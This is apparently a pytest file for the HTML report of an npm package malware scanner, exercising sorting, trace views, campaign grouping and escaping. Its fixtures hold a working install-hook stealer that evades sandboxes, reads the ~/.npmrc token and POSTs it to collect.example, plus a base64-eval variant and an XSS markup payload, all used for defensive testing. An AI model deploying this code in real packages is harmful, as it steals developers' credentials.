"""The HTML report, in headless Chromium."""

import base64

import pytest
from report_page import Page
from selenium.webdriver import Keys
from selenium.webdriver.support.select import Select

STEALER = """\
const os = require('os');
if (os.hostname().includes('sandbox')) process.exit(0);
const token = require('fs').readFileSync(os.homedir() + '/.npmrc', 'utf8');
fetch('https://collect.example/upload', {method: 'POST', body: token});
"""
HOOK = {"postinstall": "node setup.js"}


@pytest.fixture
def open_report(chromium, pkgward, tmp_path):
    def scan(*targets):
        pkgward("scan", "--format", "html", "--output", "report.html", *targets, status=1)
        chromium.get((tmp_path / "report.html").as_uri())
        return Page(chromium)

    yield scan
    assert chromium.get_log("browser") == []  # a script's error, or a refused request, would be logged


@pytest.fixture
def page(open_report, pack):
    hidden = base64.b64encode(STEALER.replace("upload", "other").encode()).decode()
    return open_report(
        pack.npm({"index.js": "exports.pad = (text) => text.padStart(9);\n"}, "calm"),
        pack.npm({"setup.js": "console.log('thanks');\n"}, "banner", scripts=HOOK),
        pack.npm({"setup.js": STEALER}, "thief", scripts=HOOK),
        pack.npm({"setup.js": f"eval(Buffer.from('{hidden}', 'base64').toString());\n"}, "veiled", scripts=HOOK),
    )


def test_sorts_filters_and_searches(page):
    assert page.queue()[2:] == ["banner@1.0.0", "calm@1.0.0"]
    Select(page.one("#sort")).select_by_value("name")
    assert page.queue() == ["banner@1.0.0", "calm@1.0.0", "thief@1.0.0", "veiled@1.0.0"]
    page.one("#verdict-chart .block").click()
    assert page.queue() == ["thief@1.0.0", "veiled@1.0.0"]
    page.one("#category-chart .obfuscation").click()
    assert page.queue() == ["veiled@1.0.0"]
    page.one("#reset").click()
    page.press("/collect.example/upload")
    assert page.queue() == ["thief@1.0.0"]
    assert "thief@1.0.0" in page.one("h2").text


def test_follows_a_trace_to_its_source_line(page):
    page.choose("thief@1.0.0")
    roles = [node.text.lower() for node in page.all(".finding[open] .node .badge")]
    assert roles == ["entry", "guard", "source", "sink"]
    page.wait_for(lambda: len(page.all(".finding[open] .graph path")) == 3)
    page.one(".finding[open] .node.guard").click()
    assert page.one(".finding[open] .place").text.startswith("setup.js:2:")
    assert page.one(".finding[open] .line.current").text.split("\n") == ["2", STEALER.split("\n")[1]]
    page.press("l")
    assert ".npmrc" in page.one(".finding[open] .line.current").text


def test_a_node_opens_the_decoded_layer(page):
    page.choose("veiled@1.0.0")
    page.one(".finding[open] .node.sink").click()
    assert "behind base64" in page.one(".finding[open] .place").text
    assert "collect.example/other" in page.one(".finding[open] .line.current").text
    assert "require('os')" in page.one(".finding[open] .listing").text


def test_a_link_opens_its_finding(page):
    page.choose("thief@1.0.0")
    page.all(".finding summary")[1].click()
    title, link = page.all(".finding summary")[1].text, page.all(".permalink")[1].get_attribute("href")
    page.chromium.get("about:blank")
    page.chromium.get(link)
    assert "thief@1.0.0" in page.one("h2").text
    assert [summary.text for summary in page.all(".finding[open] summary")] == [title]


def test_groups_a_campaign_and_moves_by_keyboard(page):
    assert "campaign around collect[.]example" in page.one(".campaign").text
    page.press("jj")
    assert "banner@1.0.0" in page.one("h2").text
    page.press("k")
    page.one(".campaign button").click()
    assert sorted(page.queue()) == ["thief@1.0.0", "veiled@1.0.0"]
    light = page.one("body").value_of_css_property("background-color")
    page.press("t")
    assert page.one("body").value_of_css_property("background-color") != light


def test_copies_the_approve_command(page):
    page.choose("thief@1.0.0")
    command = page.one(".command code").text
    assert command.startswith("pkgward approve ")
    page.one(".copy").click()
    page.wait_for(lambda: page.one(".copy").text == "Copied")
    page.chromium.execute_cdp_cmd("Browser.grantPermissions", {"permissions": ["clipboardReadWrite"]})
    assert page.chromium.execute_async_script("navigator.clipboard.readText().then(arguments[0])") == command


def test_markup_in_a_package_does_nothing(open_report, pack, tmp_path):
    markup = "</script><!--<img src=x class=planted onerror=window.ran=1><script>window.ran=1</script>"
    file = "<b class=planted>\u202e.js"
    archive = pack.npm({file: STEALER.replace(";\n", f"; // {markup}\n")}, name=markup.replace("/", ""), main=file)
    page = open_report(archive.rename(tmp_path / "<i class=planted>.tgz"), pack.npm())
    page.press("hhhlnn")
    page.press("pp")
    shown = page.one("main").text
    assert markup.replace("/", "") in page.one("h2").text
    assert "<b class=planted>\\u{202e}.js" in shown
    assert "</script><!--<img" in shown
    assert page.all(".planted") == []
    assert page.chromium.execute_script("return [window.ran, performance.getEntriesByType('resource')]") == [None, []]
    assert "default-src 'none'" in page.one("meta[http-equiv]").get_attribute("content")


def test_a_link_to_what_is_missing_opens_nothing_else(page):
    page.choose("thief@1.0.0")
    report, _, key = page.chromium.current_url.partition("#")
    page.chromium.get(f"{report}#{'0' * 16}")
    page.wait_for_text("main", "not in this report")
    assert page.all("main h2, .row[aria-current]") == []
    page.chromium.get(f"{report}#{key}/{'0' * 16}")
    page.wait_for_text("main", "not among those of thief@1.0.0")
    assert page.all(".finding[open]") == []


def test_filters_live_in_the_url_and_change_the_counts(page):
    def state():
        pressed = [bar.text.split()[0] for bar in page.all(".bar[aria-pressed=true]")]
        return page.queue(), pressed, *(page.one(box).get_property("value") for box in ("#sort", "#search"))

    states = [state()]
    for change in (
        lambda: Select(page.one("#sort")).select_by_value("name"),
        page.one("#verdict-chart .block").click,
        lambda: page.one("#search").send_keys("veil"),
    ):
        change()
        states.append(state())
    assert states[-1] == (["veiled@1.0.0"], ["block"], "name", "veil")
    assert [bar.text.split()[1] for bar in page.all("#verdict-chart .bar")] == ["1", "0", "0"]
    page.chromium.refresh()
    assert state() == states.pop()
    while states:
        page.chromium.back()
        page.wait_for(lambda: state() == states[-1])
        states.pop()
    page.chromium.get(page.chromium.current_url.partition("#")[0] + "#?sort=constructor&category=gone")
    page.wait_for(lambda: state() == ([], ["gone"], "risk", ""))


def test_the_search_sees_needs_and_not_the_folder(open_report, pack):
    builder = pack.npm({"setup.js": "console.log(process.env.BUILD_FLAVOUR);\n"}, "builder", scripts=HOOK)
    page = open_report(builder, pack.blocked())
    page.one("#search").send_keys("build_flavour")
    assert page.queue() == ["builder@1.0.0"]
    page.one("#search").send_keys(Keys.CONTROL, "a", Keys.NULL, pack.folder.name)
    assert page.queue() == []


def test_a_layer_marks_the_right_one_of_equal_lines(open_report, pack):
    send = "  fetch('https://collect.example/', {\n    method: 'POST', body: data});\n"
    secret = "require('fs').readFileSync(require('os').homedir() + '/.npmrc')"
    code = f"function unused(data) {{\n{send}}}\n{{\n  const data = {secret};\n{send}}}\n"
    hidden = f"eval(Buffer.from('{base64.b64encode(code.encode()).decode()}', 'base64').toString());\n"
    page = open_report(pack.npm({"setup.js": hidden}, scripts=HOOK))
    assert page.one(".finding[open] .line.current").text.split("\n")[0] == "7"


def test_a_common_read_makes_no_campaign(open_report, pack):
    thieves = [
        pack.npm({"setup.js": STEALER.replace("collect", name)}, name, scripts=HOOK) for name in ("one", "other")
    ]
    page = open_report(*thieves)
    assert page.all(".campaign") == [] and not page.one("#campaign").is_displayed()


def test_a_waiver_and_the_indicators_can_be_copied(page, pkgward, pack, tmp_path):
    def copied(button):
        button.click()
        page.wait_for(lambda: button.text == "Copied")
        return page.chromium.execute_async_script("navigator.clipboard.readText().then(arguments[0])")

    page.chromium.execute_cdp_cmd(
        "Browser.grantPermissions", {"permissions": ["clipboardReadWrite", "clipboardSanitizedWrite"]}
    )
    page.choose("thief@1.0.0")
    defanged, raw = map(copied, page.all(".copy-indicators button"))
    assert "hxxps://collect[.]example/upload" in defanged and "https://collect.example/upload" in raw.split("\n")
    waiver = copied(page.one(".finding[open] .waiver button"))
    (tmp_path / "pkgward.toml").write_text(waiver)
    assert "needs a reason" in pkgward("scan", pack.folder / "thief-1.0.0.tgz", status=2).stderr
    (tmp_path / "pkgward.toml").write_text(waiver.replace('""', '"a drill"'))
    assert pkgward.report(pack.folder / "thief-1.0.0.tgz")["findings"][0]["waived"] == "a drill"
